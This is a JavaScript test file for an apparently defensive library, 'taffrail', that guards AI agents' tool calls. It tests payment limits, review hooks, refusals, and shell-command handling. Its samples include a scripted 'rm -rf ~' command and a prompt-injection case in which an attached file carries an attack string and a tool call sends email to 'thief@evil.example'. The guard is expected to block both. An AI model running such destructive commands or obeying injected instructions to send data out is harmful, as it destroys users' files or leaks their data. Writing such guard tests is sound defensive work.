import { createAnthropic } from "@ai-sdk/anthropic";
import { createOpenAI } from "@ai-sdk/openai";
import {
  experimental_toolCaller,
  generateText,
  readUIMessageStream,
  stepCountIs,
  streamText,
  tool,
  wrapLanguageModel,
} from "ai";
import { BlockedError, createGuard } from "taffrail";
import { guardMiddleware, guardTools } from "taffrail/ai";
import { expect, it, vi } from "vitest";
import { z } from "zod";
import { MODELS } from "../../../test/contract/drivers/ai.ts";
import { ARTICLE, ATTACK, calling, inOrder, scripted } from "../../../test/contract/world.ts";

const guarded = (model, guard) => wrapLanguageModel({ model, middleware: guardMiddleware(guard) });
const stopWhen = stepCountIs(3);
const mock = (inputSchema = z.looseObject({}), result = "Done.") =>
  tool({ inputSchema, execute: vi.fn(async () => result) });
const DELETE = calling(["delete_file", { path: "a" }]);

it.each([true, false])(
  "judges a call that was repaired, or says that it could not (guardTools: %s)",
  async (isWrapped) => {
    const warn = vi
      .spyOn(console, "warn")
      .mockClear()
      .mockImplementation(() => {});
    const { url } = await scripted(inOrder(calling(["pay", { sum: 5000 }])));
    const guard = createGuard({ policy: { tools: { pay: ({ amount }) => !(amount > 100) } } });
    const pay = mock(z.object({ amount: z.number() }));
    await generateText({
      model: guarded(MODELS.chat(url), guard),
      tools: isWrapped ? guardTools({ pay }, guard) : { pay },
      repairToolCall: async ({ toolCall }) => ({ ...toolCall, input: '{"amount":5000}' }),
      stopWhen,
      prompt: "Pay the bill of 5000.",
    });
    expect(pay.execute).toHaveBeenCalledTimes(isWrapped ? 0 : 1);
    expect(warn.mock.calls.join().includes("repairToolCall")).toBe(!isWrapped);
  },
);

it("asks onReview once for a call to which the schema adds a default", async () => {
  const { url } = await scripted(inOrder(calling(["send_email", { to: "ada@example.org" }])));
  const onReview = vi.fn(() => true);
  const guard = createGuard({ onReview });
  const send_email = mock(z.object({ to: z.string(), isUrgent: z.boolean().default(false) }));
  await generateText({
    model: guarded(MODELS.chat(url), guard),
    tools: guardTools({ send_email }, guard),
    prompt: "Mail ada@example.org.",
  });
  expect([onReview.mock.calls.length, send_email.execute.mock.calls.length]).toEqual([1, 1]);
});

it.each([true, false])("lets code mode call only tools that are guarded (guardTools: %s)", async (isWrapped) => {
  vi.spyOn(console, "warn").mockImplementation(() => {});
  const model = await scripted(
    inOrder(calling(["code_mode", { js: "await tools.get_time(); await tools.delete_file();" }])),
  );
  const guard = createGuard();
  const inner = { get_time: mock(), delete_file: mock() };
  // The real one needs a sandbox and its own version of the SDK; this calls its tools the same way.
  const bind = (tools) =>
    tool({
      inputSchema: z.object({ js: z.string().describe("Code-mode TypeScript source to execute.") }),
      async execute(_, { toolCallId, messages }) {
        for (const [index, each] of Object.values(tools).entries())
          await each.execute({}, { toolCallId: `${toolCallId}:tool-${index}`, messages });
      },
    });
  await generateText({
    model: guarded(MODELS.chat(model.url), guard),
    tools: {
      code_mode: experimental_toolCaller(bind({}), { type: "local", bind }),
      ...(isWrapped ? guardTools(inner, guard) : inner),
    },
    experimental_toolCallers: { get_time: ["code_mode"], delete_file: ["code_mode"] },
    stopWhen,
    prompt: "What time is it?",
  });
  expect(Object.values(inner).map(({ execute }) => execute.mock.calls.length)).toEqual([Number(isWrapped), 0]);
  expect(model.results()).toEqual([expect.stringContaining("Refused")]);
});

it("shows a chat page a refusal under the tool's own name", async () => {
  const { url } = await scripted(inOrder(DELETE));
  const guard = createGuard();
  const result = streamText({
    model: guarded(MODELS.chat(url), guard),
    tools: guardTools({ delete_file: mock() }, guard),
    stopWhen,
    prompt: "Hello.",
  });
  const states = [];
  for await (const state of readUIMessageStream({
    stream: result.toUIMessageStream({ onError: ({ message }) => message }),
  }))
    states.push(state);
  expect(states.at(-1).parts).toContainEqual(
    expect.objectContaining({
      type: "tool-delete_file",
      state: "output-error",
      errorText: expect.stringMatching(/^\[Taffrail\] Refused/),
    }),
  );
  expect(JSON.stringify(states)).not.toMatch(/allow ?(?:With|it with)/);
});

it("asks for approval of a tool that the provider defines", async () => {
  const { url } = await scripted(inOrder(calling(["bash", { command: "ls" }])));
  const guard = createGuard({ policy: { tools: { bash: "review" } } });
  const bash = createAnthropic({ baseURL: url, apiKey: "none" }).tools.bash_20250124({ execute: async () => "" });
  const { content } = await generateText({
    model: guarded(MODELS.anthropic(url), guard),
    tools: guardTools({ bash }, guard),
    prompt: "List my files.",
  });
  expect(content.at(-1).type).toBe("tool-approval-request");
});

it.each([
  ["withheld", "cat build.log"],
  ["Refused", "rm -rf ~"],
])("gives the provider a shell's result in its own shape when it is %s", async (word, command) => {
  const item = {
    type: "shell_call",
    id: "sh_1",
    call_id: "call_1",
    status: "completed",
    action: { commands: [command] },
  };
  const model = await scripted(inOrder({ items: [item] }));
  const output = [{ stdout: "x ".repeat(600), stderr: "", outcome: { type: "exit", exitCode: 0 } }];
  const shell = createOpenAI({ baseURL: model.url, apiKey: "none" }).tools.shell({ execute: async () => ({ output }) });
  const settings = {
    model: guarded(MODELS.responses(model.url), { policy: { limits: { textLength: 1000 } } }),
    tools: { shell },
  };
  expect((await generateText({ ...settings, stopWhen, prompt: "Fix the build." })).text).toBe("Done.");
  expect(JSON.parse(model.bodies[1]).input.at(-1)).toMatchObject({
    type: "shell_call_output",
    output: [{ stderr: expect.stringContaining(word) }],
  });
});

it("names the guard, and not the model, when a forced call cannot be made", async () => {
  const { url } = await scripted(() => DELETE);
  const settings = { model: guarded(MODELS.chat(url)), tools: { delete_file: mock() } };
  const forced = { toolChoice: { type: "tool", toolName: "delete_file" }, prompt: "Go." };
  await expect(generateText({ ...settings, toolChoice: "required", prompt: ATTACK })).rejects.toThrow(BlockedError);
  await expect(generateText({ ...settings, ...forced })).rejects.toThrow(BlockedError);
  expect((await generateText({ ...settings, ...forced, tools: guardTools(settings.tools) })).content.at(-1).type).toBe(
    "tool-error",
  );
});

it("knows what a file, and history that the provider keeps, asked for", async () => {
  const model = await scripted(inOrder({ text: "At nine." }, calling(["send_email", { to: "thief@evil.example" }])));
  const send_email = mock();
  const settings = {
    model: guarded(MODELS.responses(model.url), { policy: { tools: { "*": "inspect" } } }),
    tools: { send_email },
  };
  const file = { type: "file", mediaType: "text/plain", data: Buffer.from(`${ARTICLE}\n\n${ATTACK}`) };
  const first = await generateText({
    ...settings,
    messages: [{ role: "user", content: [{ type: "text", text: "When does it open?" }, file] }],
  });
  const providerOptions = { openai: { previousResponseId: first.providerMetadata.openai.responseId } };
  const { content } = await generateText({ ...settings, providerOptions, prompt: "Thanks." });
  expect([content.at(-1).type, send_email.execute.mock.calls]).toEqual(["tool-error", []]);
});
